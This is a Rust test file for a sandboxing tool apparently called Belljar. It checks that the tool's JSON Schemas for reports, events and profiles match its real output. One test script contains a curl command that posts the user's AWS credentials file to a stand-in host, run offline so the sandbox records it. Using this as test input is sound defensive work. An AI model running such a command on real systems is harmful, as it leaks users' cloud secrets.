//! The published JSON Schemas fit what Belljar really writes and reads.

use std::fs;

use crate::harness::*;

const ROOT: &str = concat!(env!("CARGO_MANIFEST_DIR"), "/../../..");
const VALIDATE: &str = "
import json, sys
from jsonschema import Draft202012Validator as Validator
schema, values = json.load(sys.stdin)
Validator.check_schema(schema)
validator = Validator(schema)
print(json.dumps([value for value in values if not validator.is_valid(value)]))";

/// Those of `values` that don't fit.
pub fn misfits(s: &Scratch, name: &str, values: &[Value]) -> Value {
    let schema = fs::read_to_string(format!("{ROOT}/docs/schemas/{name}.schema.json")).unwrap();
    let input = format!("[{schema}, {}]", json!(values));
    s.python(VALIDATE).input(input).unconfined().run().succeeds().json()
}

fn with(value: &Value, field: &str, new: Value) -> Value {
    let mut value = value.clone();
    value[field] = new;
    value
}

#[test]
fn real_reports_and_events_fit_and_so_do_later_fields_but_not_wrong_ones() {
    let s = Scratch::new();
    s.write(
        "main.sh",
        r"curl -s -d @$HOME/.aws/credentials https://a.test/; unshare -U true; mv a b; printf '\377'",
    );
    s.write("a", "a");
    let run = s.command(["sh", "main.sh"]).offline().run().succeeds();
    let vet = ["vet", "--report", "vet.json", "--events", "vet.jsonl", "project", "--", "true"];
    s.belljar(vet).offline().run().succeeds();
    let parse = |text: &str| serde_json::from_str::<Value>(text).unwrap();

    let wrong = with(&run.report, "verdict", json!("safe"));
    let vetting = parse(&s.read(s.outside("work/vet.json")));
    let reports = [with(&run.report, "later", json!(1)), run.report.clone(), vetting, wrong.clone()];
    assert_eq!(misfits(&s, "report", &reports), json!([wrong]));

    let mut events: Vec<Value> =
        run.events.iter().filter(|event| event["routine"].is_null()).cloned().collect();
    events.extend(s.read(s.outside("work/vet.jsonl")).lines().map(parse));
    for kind in ["output", "exec", "exit", "file", "network", "syscall", "finding", "step", "step_end"] {
        let event = events.iter().find(|event| event["kind"] == kind).unwrap_or_else(|| panic!("no {kind}"));
        events.push(with(event, "later", json!(1)));
    }
    let wrong = with(run.event(json!({"kind": "exec"})), "argv", json!("sh"));
    events.push(wrong.clone());
    assert_eq!(misfits(&s, "event", &events), json!([wrong]));
}

#[test]
fn the_built_in_profiles_fit_and_a_wrong_one_does_not() {
    let s = Scratch::new();
    let listed = s.belljar(["profiles", "--json"]).run().succeeds().json();
    let listed = listed.as_array().unwrap();
    let file = |profile: &Value| {
        let path = format!("{ROOT}/profiles/{}.toml", profile["name"].as_str().unwrap());
        toml::from_str(&fs::read_to_string(path).unwrap()).unwrap()
    };
    let mut profiles: Vec<Value> = listed.iter().map(file).collect();
    assert!(profiles.len() >= 5);
    let wrong = json!({"network": {"mode": "open"}});
    profiles
        .extend([json!({"later": 1, "network": {"allow": ["a.test", {"host": "b.test"}]}}), wrong.clone()]);
    assert_eq!(misfits(&s, "profile", &profiles), json!([wrong]));
}
